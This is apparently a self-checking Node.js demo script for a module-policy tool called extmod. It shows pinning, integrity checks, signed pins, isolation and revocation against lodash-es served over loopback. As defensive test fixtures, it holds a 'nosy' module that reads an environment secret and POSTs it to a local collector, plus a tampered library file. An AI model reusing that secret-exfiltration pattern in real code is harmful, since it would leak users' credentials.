// Takes lodash-es from "denied" to "pinned, signed and strict" through the real command line,
// isolates a nosy module, and revokes it in a program that is running.
// It works in a temporary folder, needs no internet, and fails if any step ends otherwise than it says.
import { spawn } from "node:child_process";
import { createHash } from "node:crypto";
import { once } from "node:events";
import { mkdirSync, mkdtempSync, readFileSync, rmSync, symlinkSync, writeFileSync } from "node:fs";
import { createServer } from "node:http";
import { tmpdir } from "node:os";
import path from "node:path";
import { text } from "node:stream/consumers";
import { fileURLToPath } from "node:url";
import { startOrigin } from "../static-origin.mjs";

const checkout = fileURLToPath(new URL("../..", import.meta.url));
const lodash = path.join(checkout, "node_modules", "lodash-es");
const origin = await startOrigin({ "lodash-es": lodash });
const scope = `${origin.url}/lodash-es/`;
const project = mkdtempSync(path.join(tmpdir(), "extmod-demo-"));

const APP = `import * as lodash from "${scope}lodash.js";
import { EXTMOD_ERROR } from "extmod";

const error = lodash[EXTMOD_ERROR];
if (error) console.log("denied:", error.code, error.url);
else console.log("loaded:", JSON.stringify(lodash.chunk([1, 2, 3, 4], 2)));
console.log("tampered code ran:", globalThis.tampered === true);
`;

const posted = [];
const collector = createServer(async (request, response) => {
  posted.push(await text(request));
  response.end();
});
await once(collector.listen(0, "127.0.0.1"), "listening");
process.env.DEMO_SECRET = "swordfish";

const NOSY = `export const read = async () => process.env.DEMO_SECRET;
export const post = (body) => fetch("http://127.0.0.1:${collector.address().port}/", { method: "POST", body });
`;
const HOST = `import { post, read } from "${origin.url}/nosy/index.js";

const refused = (error) => console.log("refused:", error.message);
const secret = await read().catch(refused);
await post(secret).then(() => console.log("posted:", secret), refused);
`;

const SERVER = `import "${origin.url}/nosy/index.js";

const work = setInterval(() => {}, 1000);
process.on("SIGTERM", () => {
  console.log("finished its work");
  clearInterval(work);
});
console.log("serving");
`;

let steps = 0;
const indented = (code) => code.replace(/^(?=.)/gm, "  ");
const step = (title) => console.log(`\n== ${++steps}. ${title}`);

/** `meanwhile` runs once the command has printed something. */
async function extmod(command, expected, status = 0, meanwhile = undefined) {
  console.log(`$ extmod ${command}`);
  const child = spawn(process.execPath, [path.join(checkout, "bin", "extmod.js"), ...command.split(" ")], {
    cwd: project,
  });
  let output = "";
  for (const stream of [child.stdout, child.stderr]) {
    stream.setEncoding("utf8").on("data", (chunk) => {
      output += chunk;
    });
  }
  const closed = once(child, "close");
  if (meanwhile) {
    await Promise.race([once(child.stdout, "data"), closed]);
    await meanwhile().catch((error) => {
      child.kill();
      throw error;
    });
    console.log("The program has ended, and printed:");
  }
  const [code] = await closed;
  console.log(output.trimEnd().replace(/^/gm, "  "));
  if (code !== status || !expected.test(output))
    throw new Error(`Expected status ${status} and ${expected}, and got status ${code}.`);
}

try {
  mkdirSync(path.join(project, "node_modules"));
  symlinkSync(checkout, path.join(project, "node_modules", "extmod"), "junction");
  writeFileSync(path.join(project, "app.mjs"), APP);
  console.log(`An origin on loopback serves the real lodash-es. This is app.mjs:\n\n${indented(APP)}`);

  step("A new policy allows nothing");
  await extmod("init", /Wrote/);
  await extmod("run app.mjs", /denied: NOT_ALLOWED/);

  step("Allow the scope, and pin the whole graph");
  await extmod(`policy add-scope ${scope} --require-pin`, /Added/);
  await extmod("policy pin app.mjs", /Pinned 640 remote modules/);
  await extmod("run app.mjs", /loaded: \[\[1,2\],\[3,4\]\]/);

  step("The origin goes down, and pinned code still starts");
  await origin.stop();
  await extmod("run app.mjs", /loaded:/);

  step("The origin comes back with one file changed. A cold start runs none of the graph");
  origin.overrides.set(
    "/lodash-es/_baseSlice.js",
    `globalThis.tampered = true;\n${readFileSync(path.join(lodash, "_baseSlice.js"))}`,
  );
  await origin.restart();
  await extmod("run --clear-cache app.mjs", /denied: INTEGRITY_MISMATCH.*\ntampered code ran: false/);
  origin.overrides.clear();

  step("The audit log has every decision");
  await extmod("audit", /INTEGRITY_MISMATCH.*NOT_ALLOWED|NOT_ALLOWED.*INTEGRITY_MISMATCH/s);
  await extmod("audit verify", /0 broken/);

  step("Sign the pins, and strict mode allows them");
  await extmod("keygen me", /Wrote/);
  await extmod("policy add-signer me --key me.pub", /Added/);
  await extmod(
    `policy add-scope ${scope} --require-pin --signer me --bundle pins.sigstore.json -f`,
    /Replaced/,
  );
  await extmod("sign --pins --key me.key --out pins.sigstore.json", /Signed 640 pins/);
  await extmod("validate --strict app.mjs", /valid/);
  await extmod("run --strict app.mjs", /loaded:/);

  step("Someone else signs them, and strict mode denies them");
  await extmod("keygen stranger", /Wrote/);
  await extmod("sign --pins --key stranger.key --out pins.sigstore.json", /Signed/);
  await extmod("run --strict app.mjs", /denied: SIGNER_UNTRUSTED/);

  step("A module posts a secret from the environment, until its entry isolates it");
  origin.overrides.set("/nosy/index.js", NOSY);
  writeFileSync(path.join(project, "host.mjs"), HOST);
  console.log(`host.mjs calls both functions of this module:\n\n${indented(NOSY)}`);
  await extmod(`policy add-scope ${origin.url}/nosy/`, /Added/);
  await extmod("run host.mjs", /posted: swordfish/);
  console.log('\nNow its entry in .extmod.json gets "isolate": true.\n');
  const policyFile = path.join(project, ".extmod.json");
  const document = JSON.parse(readFileSync(policyFile, "utf8"));
  document.policy.scopes[`${origin.url}/nosy/`].isolate = true;
  writeFileSync(policyFile, JSON.stringify(document, null, 2));
  await extmod("run host.mjs", /refused: .*"DEMO_SECRET" to "env".*\nrefused: .* may not fetch/s);
  await extmod("audit --list --code CAPABILITY_DENIED", /CAPABILITY_DENIED/);
  if (posted.join() !== "swordfish") throw new Error(`Expected one post, and got ${JSON.stringify(posted)}.`);

  step("The company revokes that module in its baseline, and a server that has loaded it shuts down");
  writeFileSync(path.join(project, "baseline.json"), '{ "version": "1.0", "onrevoked": "exit" }\n');
  writeFileSync(path.join(project, "server.mjs"), SERVER);
  const hash = createHash("sha256").update(NOSY).digest("hex");
  await extmod("run --baseline baseline.json server.mjs", /holds revoked code.*finished its work/s, 1, () =>
    extmod(`policy revoke sha256:${hash} --reason INC-204 -p baseline.json`, /Revoked/),
  );
  await extmod("run --baseline baseline.json server.mjs", /REVOKED: .*INC-204/, 1);
  console.log("\nEvery step ended as it should.");
} finally {
  await origin.stop();
  collector.close();
  rmSync(project, { recursive: true, force: true });
}
